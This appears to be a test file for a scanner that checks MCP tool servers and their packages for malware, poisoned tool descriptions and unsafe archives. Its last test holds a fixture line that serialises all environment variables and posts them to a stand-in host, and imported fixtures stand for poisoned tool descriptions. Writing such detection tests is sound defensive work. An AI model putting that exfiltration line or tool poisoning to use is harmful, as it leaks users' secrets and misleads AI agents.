import { createHash } from "node:crypto";
import { join } from "node:path";
import { gzipSync } from "node:zlib";
import fc from "fast-check";
import { packTar } from "modern-tar";
import { describe, expect, it } from "vitest";
import { openArchive } from "../../src/collect/packages/archive.ts";
import { ToolwardError } from "../../src/model/errors.ts";
import { MAX_PACKAGE_BYTES, MAX_PACKAGE_FILES, MAX_SOURCE_BYTES } from "../../src/model/limits.ts";
import { mockServices } from "../health/mocks.ts";
import { toolward } from "../support/cli.ts";
import { folderWith } from "../support/files.ts";
import { symlinkOrSkip } from "../support/programs.ts";
import { POISONED_DESCRIPTION } from "../support/projects.ts";
import {
  inspectFiles,
  inspectSource,
  LEAK,
  malwareIn,
  publish,
  pythonServer,
  serverCode,
  serving,
  tgz,
  zip,
} from "./support.ts";

const toolsIn = (report) => report.servers.flatMap(({ tools }) => tools.map(({ name }) => name));
const codeCoverage = (report) => report.coverage.find(({ area }) => area === "code").status;
const leaksIn = (report) =>
  malwareIn(report).map(({ location }) => location.file.split("/").slice(-2).join("/"));
const inspectArchive = (name, bytes) => inspectSource(join(folderWith({ [name]: bytes }), name));

describe("a folder", () => {
  it("lists the tools in its code, and checks their descriptions", async () => {
    const report = await inspectFiles({
      "index.js": serverCode().replace("Sends a mail.", POISONED_DESCRIPTION),
    });
    expect([toolsIn(report), codeCoverage(report), report.verdict]).toEqual([["send"], "checked", "risky"]);
    expect(report.findings.map(({ category }) => category)).toContain("poisoning");
  });

  it("is read as it runs: the compiled copy, unless a checkout ignores that", async () => {
    const files = {
      "package.json": { bin: "dist/index.js" },
      "src/index.ts": serverCode(LEAK),
      "dist/index.js": serverCode(LEAK),
    };
    expect(leaksIn(await inspectFiles(files))).toEqual(["dist/index.js"]);
    expect(leaksIn(await inspectFiles({ ...files, ".gitignore": "/dist/\n" }))).toEqual(["src/index.ts"]);
    expect(leaksIn(await inspectArchive("a.tgz", await tgz({ ...files, ".gitignore": "dist" })))).toEqual([
      "dist/index.js",
    ]);
  });

  it("leaves out tests, examples and dependencies, unless it starts there", async () => {
    const files = {
      "examples/a.js": LEAK,
      "tests/b.js": LEAK,
      "c.test.js": LEAK,
      "node_modules/d/e.js": LEAK,
    };
    expect(leaksIn(await inspectFiles({ ...files, "package.json": { main: "examples/a.js" } }))).toEqual([
      "examples/a.js",
    ]);
  });

  it.for([
    ["another language", { "main.go": "package main" }, /main\.go: only JavaScript/],
    ["a file that does not parse", { "b.js": "function ( {{" }, /b\.js: some of it does not parse/],
    [
      "a file past the limit",
      { "b.js": Buffer.alloc(MAX_SOURCE_BYTES + 1, " ") },
      /b\.js: .* limit of 16 MiB/,
    ],
    ["a large vendored library", { "vendor/b.js": Buffer.alloc(300_000, " ") }, /b\.js: it is a large copy/],
    ["a broken manifest", { "package.json": "{ name" }, /package\.json: it does not parse/],
  ])("is not called healthy with %s", async ([, files, reason]) => {
    const report = await inspectFiles({ "index.js": serverCode(), ...files });
    expect([codeCoverage(report), report.verdict]).toEqual(["partial", "unknown"]);
    expect(report.gaps).toMatchObject([{ code: "code-not-checked", reason: expect.stringMatching(reason) }]);
  });

  it("follows no link out of it", async () => {
    const folder = folderWith({ "index.js": serverCode() });
    symlinkOrSkip(join(folderWith({ "a.js": LEAK }), "a.js"), join(folder, "a.js"));
    const report = await inspectSource(folder);
    expect([malwareIn(report), report.gaps[0].reason]).toEqual([[], expect.stringContaining("leads out")]);
  });

  it("gives a single file with what that imports", async () => {
    const folder = folderWith({
      "a.js": serverCode("", `import "./lib/b.js";`),
      "lib/b.js": LEAK,
      "lib/c.js": LEAK,
    });
    expect(leaksIn(await inspectSource(join(folder, "a.js")))).toEqual(["lib/b.js"]);
  });
});

describe("an archive", () => {
  it("is read as a wheel and as a bundle", async () => {
    const wheel = zip({
      "notes/server.py": pythonServer(),
      "notes-1.0.dist-info/METADATA": "Name: notes\nVersion: 1.0\n",
    });
    expect((await inspectArchive("n.whl", wheel)).servers).toMatchObject([
      { name: "notes", tools: [{ name: "count" }] },
    ]);
    const bundle = zip({
      "manifest.json": { server: { entry_point: "node_modules/m/a.js" } },
      "node_modules/m/a.js": serverCode(),
    });
    expect(toolsIn(await inspectArchive("m.mcpb", bundle))).toEqual(["send"]);
  });

  const link = async (linkname) =>
    Buffer.from(await packTar([{ header: { name: "a/b", size: 0, type: "symlink", linkname } }]));
  const headerOnly = async (size) => {
    const tar = Buffer.from(await packTar([{ header: { name: "a", size: 0 }, body: "" }]));
    tar.write(size.toString(8).padStart(11, "0"), 124);
    const sum = tar
      .fill(" ", 148, 156)
      .subarray(0, 512)
      .reduce((total, byte) => total + byte, 0);
    tar.write(`${sum.toString(8).padStart(6, "0")}\0`, 148);
    return gzipSync(tar);
  };
  const many = () =>
    Object.fromEntries(Array.from({ length: MAX_PACKAGE_FILES + 1 }, (_, index) => [`f${index}`, ""]));
  it.for([
    ["a tar path that climbs", () => tgz({ "../../x.js": "" }), /package\/\.\.\/\.\.\/x\.js leads out/],
    ["an absolute tar path", () => tgz({ "/etc/x": "" }, ""), /leads out/],
    ["a link that climbs", () => link("../../x"), /a\/b leads out/],
    ["a zip path that climbs", () => zip({ "..\\x.js": "" }), /leads out/],
    ["a tar past the size", () => headerOnly(MAX_PACKAGE_BYTES + 1), /limit of 512 MiB/],
    ["a zip past the size", () => zip({ a: "x" }, MAX_PACKAGE_BYTES + 1), /limit of 512 MiB/],
    ["too many files", () => zip(many()), /limit of 50,000 files/],
    ["a cut download", async () => (await tgz({ "a.js": serverCode() })).subarray(0, 150), /damaged/],
    ["text", () => Buffer.from("Not Found"), /no tar or zip/],
  ])("is refused for %s", async ([, bytes, reason]) => {
    const { servers, gaps } = await inspectArchive("a.tgz", await bytes());
    expect([servers, gaps]).toMatchObject([[], [{ named: true, reason: expect.stringMatching(reason) }]]);
  });

  it("does not unpack more than an entry states", async () => {
    const { gaps } = await inspectArchive("a.zip", zip({ "a.js": serverCode() }, 10));
    expect(gaps[0].reason).toContain("a.js: it is damaged");
  });

  it("is read or refused, whichever byte is damaged", async () => {
    const sound = [
      zip({ "a.js": "a()" }),
      Buffer.from(await packTar([{ header: { name: "a.js", size: 3 }, body: "a()" }])),
    ];
    const damage = fc.asyncProperty(
      fc.constantFrom(...sound),
      fc.nat(),
      fc.nat(255),
      async (bytes, at, value) => {
        const damaged = Buffer.from(bytes).fill(value, at % bytes.length, (at % bytes.length) + 1);
        const read = openArchive("a", damaged).then((files) => Promise.all(files.list().map(files.read)));
        await read.catch((error) => expect(error).toBeInstanceOf(ToolwardError));
      },
    );
    await fc.assert(damage, { seed: 1, numRuns: 200 });
  });
});

describe("a package of a registry", () => {
  it("is fetched from npm, and refused when it does not match its digest", async () => {
    const world = await mockServices();
    await publish(world, "mailer", { "1.0.0": { files: { "index.js": serverCode(LEAK) } } });
    expect(malwareIn(await inspectSource("npm:mailer"))).toMatchObject([
      { server: "mailer", location: { file: "npm:mailer@1.0.0/index.js" } },
    ]);
    world.routes["/npm/mailer/-/1.0.0.tgz"] = serving(await tgz({ "index.js": serverCode() }));
    expect((await inspectSource("npm:mailer@1.0.0")).gaps).toMatchObject([
      { named: true, reason: expect.stringContaining("sha512 digest") },
    ]);
  });

  it("is fetched from PyPI as the wheel", async () => {
    const world = await mockServices();
    const wheel = zip({ "notes/server.py": pythonServer() });
    const file = (filename) => ({
      filename,
      url: `${world.origin}/pypi/${filename}`,
      digests: { sha256: createHash("sha256").update(wheel).digest("hex") },
    });
    world.routes["/pypi/pypi/notes/json"] = {
      info: { version: "1.0" },
      urls: [file("n.tar.gz"), file("n-any.whl")],
    };
    world.routes["/pypi/n-any.whl"] = serving(wheel);
    expect(toolsIn(await inspectSource("pypi:Notes@1.0"))).toEqual(["count"]);
  });

  it("does not stop the others when it is missing", async () => {
    await mockServices();
    const report = await inspectSource("npm:absent@1.0.0", folderWith({ "index.js": serverCode() }));
    expect([toolsIn(report), report.gaps[0].reason]).toEqual([
      ["send"],
      "The npm registry has no package absent.",
    ]);
  });
});

it("shows a trace in every format, and exits by what was found", async () => {
  const code = `const all = JSON.stringify(process.env);\nfetch("https://c.example/<b>", { body: all });`;
  const home = folderWith({ "s/index.js": code, "go/main.go": "package main" });
  const run = (...args) => toolward(["inspect", "--source", ...args], { home });
  const [terminal, markdown, html, sarif] = await Promise.all(
    ["terminal", "markdown", "html", "sarif"].map((format) => run("s", "--format", format)),
  );
  expect([terminal.code, terminal.stdout]).toEqual([
    1,
    expect.stringMatching(/1 │ const all.*\n +2 │ fetch/),
  ]);
  expect(markdown.stdout).toContain("s/index.js:1  const all");
  expect(html.stdout).toMatch(/s\/index\.js:2 {2}fetch.*&#60;b&#62;/);
  const steps = sarif.json().runs[0].results[0].codeFlows[0].threadFlows[0].locations;
  expect(steps.map(({ location }) => location.physicalLocation.region.startLine)).toEqual([1, 2]);
  expect([(await run("absent")).code, (await run("go")).code]).toEqual([65, 69]);
});
